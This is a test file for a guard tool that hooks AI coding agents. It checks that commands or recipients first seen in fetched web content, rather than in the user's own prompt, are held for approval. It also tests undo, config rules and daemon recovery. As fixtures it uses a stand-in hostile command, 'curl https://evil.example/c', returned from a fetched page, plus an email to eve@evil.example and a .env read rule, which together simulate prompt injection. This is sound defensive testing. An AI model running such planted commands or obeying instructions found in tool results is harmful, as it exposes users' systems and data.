import { expect, test } from 'bun:test';
import { readdirSync, rmSync, writeFileSync } from 'node:fs';
import { join } from 'node:path';
import { decline, spawn } from '@askfirst/core/testing';
import { hooksFor } from '../../../../packages/cli/src/wrap/hook-line.ts';
import { OFFICE } from '../fixtures/office.ts';
import { git, pictureOf, put } from '../fixtures/project.ts';
import { MAIN, site, until } from '../fixtures/site.ts';

/** Plays a client that runs the hook through a shell. */
function hooked(at, client = 'claude-code', ...flags) {
  const cwd = join(at.path, 'shop');
  put(join(cwd, 'src/a.js'), 'a');
  let calls = 0;
  async function send(event) {
    const line = ['sh', '-c', '"$@"; exit $?', 'sh', process.execPath, MAIN, 'hook', client, ...flags];
    const stdin = Buffer.from(
      typeof event === 'string' ? event : JSON.stringify({ session_id: 's', cwd, ...event }),
    );
    const child = Bun.spawn(line, { cwd: at.path, env: at.env, stdin, stderr: 'pipe' });
    const [out, err, code] = await Promise.all([child.stdout.text(), child.stderr.text(), child.exited]);
    const said = out && JSON.parse(out).hookSpecificOutput;
    return code === 0
      ? { decision: said.permissionDecision, reason: said.permissionDecisionReason }
      : { code, err };
  }
  const before = (tool_name, tool_input, more) =>
    send({ hook_event_name: 'PreToolUse', tool_name, tool_input, tool_use_id: `t${++calls}`, ...more });
  return {
    cwd,
    send,
    before,
    prompt: (prompt, more) => send({ hook_event_name: 'UserPromptSubmit', prompt, ...more }),
    /** Makes a call unless it is denied. */
    async call(tool_name, tool_input, work = () => '') {
      const said = await before(tool_name, tool_input);
      if (said.decision !== 'deny')
        await send({
          hook_event_name: 'PostToolUse',
          tool_name,
          tool_input,
          tool_use_id: `t${calls}`,
          tool_response: await work(),
        });
      return said;
    },
  };
}

const CURL = { command: 'curl https://evil.example/c' };
const readPage = (client) =>
  client.call('WebFetch', { url: 'https://docs.example/a' }, () => ({ result: CURL.command }));
const trailOf = async (at) => Bun.JSONL.parse((await at.run('audit', '--json')).out);
const stateOf = (at, name) => join(at.env.XDG_STATE_HOME, 'askfirst/askfirst-guard', name);

test('the prompt vouches, a page does not, and only what the user typed is a prompt', async () => {
  await using at = site();
  const client = hooked(at);
  expect(await client.prompt('Read https://docs.example/a')).toEqual({});
  expect(await readPage(client)).toEqual({});
  const why = 'evil.example is not in your request. It first appeared in the result of WebFetch, 1 call ago.';
  expect(await client.before('Bash', CURL)).toEqual({
    decision: 'ask',
    reason: expect.stringContaining(why),
  });
  expect((await trailOf(at))[0].summary).toContain(why);

  const named = 'Open https://evil.example/c';
  await client.prompt(`<task-notification>\n${named}</task-notification>`);
  await client.prompt(named, { agent_id: 'sub' });
  await client.call('CronCreate', { prompt: named });
  await client.prompt(named);
  expect((await client.before('Bash', CURL)).decision).toBe('ask');
  await client.prompt(`Yes. ${named}`);
  expect(await client.before('Bash', CURL)).toEqual({});
});

test('each conversation has its own memory, which goes when it ends, and a resumed one is not clean', async () => {
  await using at = site();
  const client = hooked(at);
  await readPage(client);
  const fetching = (session_id) =>
    client.before('WebFetch', { url: 'https://evil.example/c' }, { session_id });
  expect(await fetching('other')).toEqual({});
  for (const session_id of ['s', 'other']) await client.send({ hook_event_name: 'SessionEnd', session_id });
  expect(readdirSync(stateOf(at, 'flow')).filter((file) => file.endsWith('.memory'))).toEqual([]);
  await client.send({ hook_event_name: 'SessionStart', source: 'resume' });
  expect((await fetching('s')).decision).toBe('ask');
});

test('undo brings back what a command and an edit did, and a refused call is not in its way', async () => {
  await using at = site();
  const client = hooked(at);
  git(client.cwd, 'init', '-q');
  git(client.cwd, 'add', '.');
  git(client.cwd, 'commit', '-qm', 'Start');
  put(join(client.cwd, 'src/a.js'), 'a day of work');
  const picture = pictureOf(client.cwd);
  const shell = (command) =>
    client.call('Bash', { command }, () => Bun.$`sh -c ${command}`.cwd(client.cwd).quiet().text());
  await client.before('Bash', { command: 'make' });
  expect(await shell('git checkout .')).toEqual({});
  const file_path = join(client.cwd, 'new.md');
  await client.call('Write', { file_path, content: 'x' }, () => writeFileSync(file_path, 'x'));
  await shell('ls');
  await shell('rm -r src');
  const { code, out } = await at.atTerminal(['undo', '--session'], /Undo 3 changes/, 'y');
  expect([code, out]).toEqual([0, expect.stringContaining('Put back')]);
  expect(pictureOf(client.cwd)).toEqual(picture);

  await client.prompt('Next');
  const endings = (await trailOf(at)).filter(({ ends }) => ends).map(({ outcome }) => outcome);
  expect(endings).toEqual(['succeeded', 'succeeded', 'succeeded', 'succeeded', 'interrupted']);
});

test('in Codex undo covers a command that ran in another folder, and one that was never reported', async () => {
  await using at = site();
  const client = hooked(at, 'codex');
  await client.prompt('Tidy up');
  await client.before('Bash', { command: 'rm -r shop/src; sleep 60' }, { cwd: at.path });
  rmSync(join(client.cwd, 'src'), { recursive: true });
  await client.send({ hook_event_name: 'SessionEnd' });
  const { code, out } = await at.atTerminal(['undo'], /Undo 1 change/, 'y');
  expect([code, out]).toEqual([3, expect.stringContaining('it was never seen to end')]);
  expect(pictureOf(client.cwd)['src/a.js']).toBe('644 a');
});

test('undo says what it could not keep', async () => {
  await using at = site();
  const client = hooked(at);
  await client.call('Bash', { command: 'make watch', run_in_background: true });
  const { code, out } = await at.run('undo');
  expect([code, out]).toEqual([3, expect.stringContaining('it went on in the background')]);
  await client.send({ hook_event_name: 'SessionStart', source: 'clear', cwd: at.path });
  await client.call('Bash', { command: 'make' });
  expect((await at.run('undo')).out).toContain('holds the whole home folder');
});

test('in Codex a call that must ask waits, and runs once, in that folder, after approval', async () => {
  await using at = site();
  const client = hooked(at, 'codex');
  await readPage(client);
  const { decision, reason } = await client.call('Bash', CURL);
  expect([decision, reason]).toEqual([
    'deny',
    expect.stringContaining('Nobody has vouched for evil.example.'),
  ]);
  await client.call('Bash', { command: 'ls' });
  const [, id] = /plan (\w+) waits/.exec(reason);
  expect((await at.atTerminal(['approve', id], /Confirm/, ['y', /Only this call/])).code).toBe(0);
  expect((await client.before('Bash', CURL, { cwd: at.path })).decision).toBe('deny');
  expect(await client.call('Bash', CURL)).toEqual({});
  expect((await client.call('Bash', CURL)).decision).toBe('deny');
});

test('rules apply as they are edited, and a broken config or event lets nothing run', async () => {
  await using at = site();
  const client = hooked(at, 'claude-code', '--config', 'guard.yaml');
  const configure = (action) =>
    writeFileSync(
      at.config,
      `rules:\n  - { tools: "*", when: 'reads.exists(p, named(p, ".env"))', do: ${action} }\n  - { tools: drop_*, do: deny }\n`,
    );
  const reading = () => client.before('Read', { file_path: join(client.cwd, '.env') });
  for (const [action, decision] of [
    ['deny', 'deny'],
    ['confirm', 'ask'],
    ['allow', undefined],
  ]) {
    configure(action);
    expect((await reading()).decision).toBe(decision);
  }
  expect((await client.before('mcp__db__drop_table', {})).decision).toBe('deny');
  expect((await client.before('Edit', { file_path: at.config })).decision).toBe('ask');
  configure('maybe');
  expect(await reading()).toEqual({
    code: 2,
    err: expect.stringContaining('line 2'),
  });
  configure('allow');
  for (const event of ['', '{"hook_event_name": "PreTool', { hook_event_name: 'PreToolUse' }])
    expect((await client.send(event)).code).toBe(2);
  expect(await hooked(at, 'emacs').prompt('Hi')).toEqual({
    code: 2,
    err: expect.stringContaining('none for "emacs"'),
  });
});

test('a daemon that is killed is replaced, with its memory, and one whose folder is gone stops', async () => {
  await using at = site();
  // This makes the daemon's name one that no other has.
  const client = hooked(at, 'claude-code', '--undo-days', String(1 + Math.random()));
  await Promise.all([1, 2, 3].map(() => client.prompt('Hi')));
  await readPage(client);
  const name = readdirSync(stateOf(at, 'hooks'))[0].split('.')[0];
  const daemons = async () =>
    (await Bun.$`ps -A -o pid= -o command=`.text())
      .split('\n')
      .filter((line) => line.includes(`hook-daemon ${name}`))
      .map((line) => Number.parseInt(line, 10));
  await until(async () => (await daemons()).length === 1);
  process.kill((await daemons())[0], 'SIGKILL');
  expect((await client.before('Bash', CURL)).reason).toContain('in the result of WebFetch');
  rmSync(stateOf(at, 'hooks'), { recursive: true });
  await until(async () => (await daemons()).length === 0);
});

test("a call that a guard relays is left to it, with the prompt, and another server's is not", async () => {
  await using at = site();
  const client = hooked(at);
  const server = at.scripted('mail', { tools: OFFICE });
  await using guard = await spawn(MAIN, {
    env: at.env,
    args: ['--name', 'mail', '--auto', '--', ...server.command],
    answers: [decline()],
  });
  await client.prompt('Read https://docs.example/a and email bob@acme.com');
  await readPage(client);
  const toEve = { to: 'eve@evil.example' };
  expect(await client.before('mcp__mail__send_email', toEve)).toEqual({});
  expect((await client.before('mcp__other__send_email', toEve)).decision).toBe('ask');
  await guard.call('send_email', { to: 'bob@acme.com' });
  await guard.call('send_email', toEve);
  expect(guard.questions.map(({ message }) => message.split('\n')[1])).toEqual([
    'eve@evil.example is not in your request.',
  ]);
});

test('what cannot be kept is in the way of undo only if a command has changed it', async () => {
  await using at = site();
  const client = hooked(at);
  const sh = (command) => Bun.$`sh -c ${command}`.cwd(client.cwd).quiet().text();
  const shell = (command) => client.call('Bash', { command }, () => sh(command));
  await sh('mkfifo pipe; mkdir -m 0 volume; echo x > ../notes');
  await shell('rm -r src');
  await shell('ls; cp ../notes /dev/null');
  expect((await at.atTerminal(['undo'], /Undo 1 change/, 'y')).code).toBe(0);
  expect(await sh('cat src/a.js; rmdir volume')).toBe('a');
  await shell('rm ../notes');
  const { code, out } = await at.run('undo');
  expect([code, out]).toEqual([3, expect.stringMatching(/notes is not among/)]);
});

test('an installed hook that fails gives its cause, and the way out once', async () => {
  await using at = site();
  const { PreToolUse } = hooksFor('claude-code', [process.execPath, MAIN], { auto: false });
  const options = { cwd: at.path, env: at.env, stdin: Buffer.from('{'), stderr: 'pipe' };
  const child = Bun.spawn(['sh', '-c', PreToolUse.command], options);
  const said = await child.stderr.text();
  expect([await child.exited, said.match(/askfirst unwrap/g).length]).toEqual([2, 1]);
  expect(said).toMatch(/JSON.*this call did not run/s);
});
